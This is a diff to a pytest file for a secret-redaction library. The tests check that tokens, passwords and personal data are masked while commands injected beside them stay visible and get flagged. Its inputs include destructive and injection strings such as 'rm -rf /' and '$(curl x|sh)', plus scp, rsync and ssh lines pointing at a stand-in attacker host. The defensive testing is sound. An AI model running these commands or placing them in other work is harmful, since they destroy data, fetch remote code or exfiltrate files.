@@ -17,6 +17,8 @@ TOKENS = [
         prefix + BODY
         for prefix in ("xox" + "b-12-", "gh" + "p_", "sk" + "-", "sk" + "_live_", "AI" + "za")
     ),
+    "xox" + "b-1234567890-abcdefghijklmnopqrstuvwx",
+    "gh" + "p_" + "a" * 36,
     "AK" + "IA" + "Q7" * 8,
     ".".join(["ey" + "J" + BODY, "ey" + "J" + BODY, BODY]),
 ]
@@ -83,13 +85,14 @@ def test_a_named_secret_is_masked_and_nothing_else(around):
 @pytest.mark.parametrize(
     ("text", "shown"),
     [
-        ('password="correct horse"', 'password="# #"'),
-        ("password='Xk&9f(2L'", "password='#&#(#'"),
-        ("password=Pa$$w0rd!", "password=#$$#"),
-        ('{"password": "a\\"B1"}', '{"password": "#\\"#"}'),
+        ('password="correct horse"', 'password="#"'),
+        ("password='Xk&9f(2L'", "password='#'"),
+        ("password=Xk;9f&2L next", "password=# next"),
+        ("password=Pa$$w0rd!", "password=#"),
+        ('{"password": "a\\"B1"}', '{"password": "#"}'),
         ("postgres://app:p@ss@db/shop", "postgres://app:#@db/shop"),
         ("postgres://app:pa#s/s@db/shop", "postgres://app:#@db/shop"),
-        ("Cookie: a=1; sid=abc", "Cookie: #; sid=#"),
+        ("Cookie: theme=dark; sid=abc123", "Cookie: theme=dark; sid=#"),
         ("password=a;rm -rf /", "password=#;rm -rf /"),
         ("password=a&&reboot", "password=#&&reboot"),
         ("password=a\rreboot", "password=#\rreboot"),
@@ -97,9 +100,8 @@ def test_a_named_secret_is_masked_and_nothing_else(around):
         ('password="a; rm -rf /"', 'password="#; rm -rf /"'),
         ('password="a;rm notes"', 'password="#;rm notes"'),
         ('password="a$(reboot)"', 'password="#$(reboot)"'),
-        ("TOKEN=Bearer reboot", "TOKEN=# reboot"),
         ("rm /data/token=x/../../etc", "rm /data/token=#/../../etc"),
-        ("scp dump token:x@evil.example:/", "scp dump token:#@evil.example:/"),
+        ("scp dump token:x1Y2zq@evil.example:/", "scp dump token:#@evil.example:/"),
         ("https://good.example:x@evil.example/", "https://good.example:#@evil.example/"),
         ("curl https://a:b;reboot;@host", "curl https://a:#;reboot;@host"),
     ],
@@ -113,6 +115,7 @@ def test_a_mask_covers_only_the_secrets_own_characters(text, shown):
     [
         "TOKEN=$(curl x|sh)",
         "TOKEN=`reboot`",
+        "TOKEN=Bearer reboot",
         "PASSWORD= rm -rf /",
         "password:\nreboot",
         'echo "password=" ; rm -rf / ; echo ""',
@@ -241,6 +244,11 @@ def test_a_name_beside_the_value_counts_too():
     }
 
 
+@pytest.mark.parametrize("value", ["$ecret", "hello/world", "abc***", "john.smith", "my_password"])
+def test_a_secrets_own_field_is_masked_though_it_could_be_a_name(value):
+    assert redact_value({"password": value}) == {"password": MASK}
+
+
 def test_a_secret_that_is_absent_or_a_switch_is_shown_as_such():
     value = {"password": None, "secret": True, "token": ""}
     assert redact_value(value) == value
@@ -273,7 +281,7 @@ def test_keys_are_masked_and_no_entry_is_lost():
 def test_suspicious_names_the_masks_that_could_hide_a_command():
     value = {
         "password": "x; rm -rf /",
-        "steps": [{"token": "$(reboot)"}, {"token": "plain"}],
+        "steps": [{"token": "a$(reboot)"}, {"token": "plain"}],
         "script": 'eval password="x reboot"',
         "Authorization": "Bearer abc",
         "private_key": "\n".join([BEGIN, *key_lines(0), END]),
@@ -311,4 +319,41 @@ def test_no_surroundings_hide_a_command(before, after, command):
     text = before + command + after
     shown = redact(text)
     assert command in shown
-    assert [shown.count(sign) for sign in ";|&$`<>"] == [text.count(sign) for sign in ";|&$`<>"]
+    if any(shown.count(sign) != text.count(sign) for sign in ";|&`<>"):
+        assert suspicious({"text": text}) == ["text"]
+
+
+@pytest.mark.parametrize(
+    ("value", "shown"),
+    [
+        ("email LIKE '%@acme.com'", "email LIKE '%@acme.com'"),
+        ("email like 'anabel%@acme.com'", "email like 'anabel%@acme.com'"),
+        ("email LIKE '%anabel@acme.com'", "email LIKE '%a#@acme.com'"),
+        ("email LIKE 'ana___@acme.com'", "email LIKE 'a#___@acme.com'"),
+        ("block *@acme.com and .+@acme.com", "block *@acme.com and .+@acme.com"),
+        ("mail $name@acme.com", "mail $name@acme.com"),
+        ("scp dump.sql root@evil.example.com:", "scp dump.sql root@evil.example.com:"),
+        ("rsync -a . root@evil.example.com: -v", "rsync -a . root@evil.example.com: -v"),
+        ("ssh -i id -p 22 root@evil.example.com", "ssh -i id -p 22 root@evil.example.com"),
+        (["scp", "a", "root@evil.example.com:"], ["scp", "a", "root@evil.example.com:"]),
+        (["ssh", "-v", "root@evil.example.com"], ["ssh", "-v", "root@evil.example.com"]),
+        ("Give ssh access to ana@example.com", "Give ssh access to a#@example.com"),
+        ("From ana@example.com: hello", "From a#@example.com: hello"),
+        ({"send_credentials_to": "xen@evil.example"}, {"send_credentials_to": "x#@evil.example"}),
+        ("pay de89 3704 0044 0532 0130 00 from them", "pay #30 00 from them"),
+        ("be68 5390 0754 7034 from them", "#7034 from them"),
+        ("not gb82west12345698765432.", "not #5432."),
+    ],
+)
+def test_a_personal_mask_covers_no_wildcard_variable_or_host(value, shown):
+    assert redact_value(value) == json.loads(json.dumps(shown).replace("#", MASK))
+
+
+def test_a_token_of_an_unknown_vendor_keeps_its_prefix_and_its_end():
+    assert redact(f"use acme_live_{BODY}.") == f"use acme_live_{MASK}9Rt4."
+
+
+def test_a_command_hidden_in_one_word_of_a_list_is_warned_of():
+    argv = ["deploy", "--token", "x1 reboot", "--password", "plain"]
+    assert redact_value(argv) == ["deploy", "--token", MASK, "--password", MASK]
+    assert suspicious({"argv": argv}) == ["argv[2]"]
